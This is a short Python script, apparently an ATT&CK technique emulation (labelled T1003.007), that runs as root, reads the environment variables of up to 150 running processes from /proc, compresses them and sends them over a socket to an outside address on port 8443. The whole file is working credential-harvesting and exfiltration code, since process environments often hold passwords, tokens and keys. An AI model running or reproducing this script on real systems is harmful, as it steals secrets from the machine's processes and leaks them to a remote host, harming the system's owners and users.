#!/usr/bin/env python3
# T1003.007: reads other processes' environments and sends them out. Runs as root.
import contextlib
import socket
import sys
import zlib
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
blob = b""
for p in list(Path("/proc").glob("[0-9]*/environ"))[:150]:
    with contextlib.suppress(OSError):
        blob += p.read_bytes()
with socket.create_connection(("203.0.113.61", 8443), 5) as s:
    s.sendall(zlib.compress(blob))
